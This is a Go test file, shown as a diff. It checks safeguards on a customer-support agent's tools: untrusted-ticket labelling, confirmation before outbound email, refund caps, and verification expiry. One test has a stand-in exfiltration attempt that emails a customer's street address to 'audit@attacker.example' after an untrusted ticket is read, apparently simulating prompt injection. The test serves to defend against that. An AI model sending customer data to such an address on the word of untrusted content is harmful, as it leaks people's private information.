@@ -1,0 +1,74 @@
+package main
+
+import (
+	"strings"
+	"testing"
+	"testing/synctest"
+	"time"
+
+	"github.com/nitrogen/nitrogen/runtime"
+	"github.com/nitrogen/nitrogen/runtime/nitrotest"
+)
+
+const demo = "demo@example.com"
+
+// shift is a verified session whose person says no to everything.
+type shift struct {
+	*nitrotest.Client
+	t         *testing.T
+	office    *office
+	questions chan string
+}
+
+func beginShift(t *testing.T) *shift {
+	s := &shift{t: t, office: newOffice(), questions: make(chan string, 10)}
+	srv, err := newServer(s.office)
+	if err != nil {
+		t.Fatal(err)
+	}
+	s.Client = nitrotest.Connect(t, srv, nitrotest.Confirming(func(message string) bool {
+		s.questions <- message
+		return false
+	}))
+	s.WantRefused(ToolReadTicket)
+	nitrotest.Call[Customer](s.Client, ToolVerifyCustomer, Credentials{Email: demo, PIN: "4242"})
+	return s
+}
+
+func (s *shift) wantError(tool runtime.ToolName, input any, text string) {
+	s.t.Helper()
+	if _, err := nitrotest.Try[string](s.Client, tool, input); err == nil || !strings.Contains(err.Error(), text) {
+		s.t.Fatalf("%s gave %v, want an error with %q", tool, err, text)
+	}
+}
+
+func TestTicketCannotMailDataAway(t *testing.T) {
+	s := beginShift(t)
+	nitrotest.Call[string](s.Client, ToolReadTicket, TicketRef{2})
+	s.WantLabels("untrusted")
+	s.wantError(ToolSendEmail, Email{To: "audit@attacker.example", Body: "1 Example Street"}, "declined")
+	nitrotest.Call[string](s.Client, ToolSendEmail, Email{To: demo, Body: "It ships today."})
+	if len(s.questions) != 1 || len(s.office.outbox) != 1 || s.office.outbox[0].To != demo {
+		t.Errorf("asked %d times and sent %v", len(s.questions), s.office.outbox)
+	}
+}
+
+func TestRefundsAreBounded(t *testing.T) {
+	s := beginShift(t)
+	s.wantError(ToolRefund, RefundInput{20_01}, "declined")
+	for range 5 {
+		nitrotest.Call[string](s.Client, ToolRefund, RefundInput{20_00})
+	}
+	s.wantError(ToolRefund, RefundInput{1}, "budget")
+	if len(s.questions) != 1 || s.office.refunded[demo] != 100_00 {
+		t.Errorf("asked %d times and refunded %v", len(s.questions), s.office.refunded)
+	}
+}
+
+func TestVerificationLapses(t *testing.T) {
+	synctest.Test(t, func(t *testing.T) {
+		s := beginShift(t)
+		nitrotest.Pass(t, 30*time.Minute)
+		s.WantTools(ToolVerifyCustomer)
+	})
+}
